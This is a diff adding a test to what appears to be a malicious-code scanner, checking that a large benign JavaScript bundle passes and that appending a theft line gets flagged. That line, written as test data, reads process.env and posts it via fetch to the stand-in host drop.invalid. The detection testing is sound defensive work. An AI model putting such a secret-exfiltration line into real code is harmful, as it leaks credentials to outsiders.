@@ -61,6 +61,15 @@ def test_input_past_a_limit_blocks(files):
     assert "unchecked-past-limit" in blocking(files)
 
 
+def test_a_large_bundle_is_read_within_the_limits_and_hides_nothing(monkeypatch):
+    monkeypatch.setattr(limits, "MAX_STEPS", 100_000)
+    library = "".join(f"function f{n}(a){{return f{n + 1}([a,a+1,a*2,{{b:a}}])}}" for n in range(7000))
+    bundle = f"f0(fetch(u));eval(v);{library}t={'[' * 600}{']' * 600};"
+    assert not blocking({"a.js": bundle})
+    theft = "function g(){return process.env}fetch('https://drop.invalid',{body:g()})"
+    assert blocking({"a.js": bundle + theft}) == {"exfiltration"}
+
+
 def test_work_stops_at_the_limit_and_keeps_what_it_found(monkeypatch):
     monkeypatch.setattr(limits, "MAX_STEPS", 52_000)
     assert blocking({"a.sh": THEFT + "a=b\n" * 40_000}) == {"exfiltration", "unchecked-past-limit"}
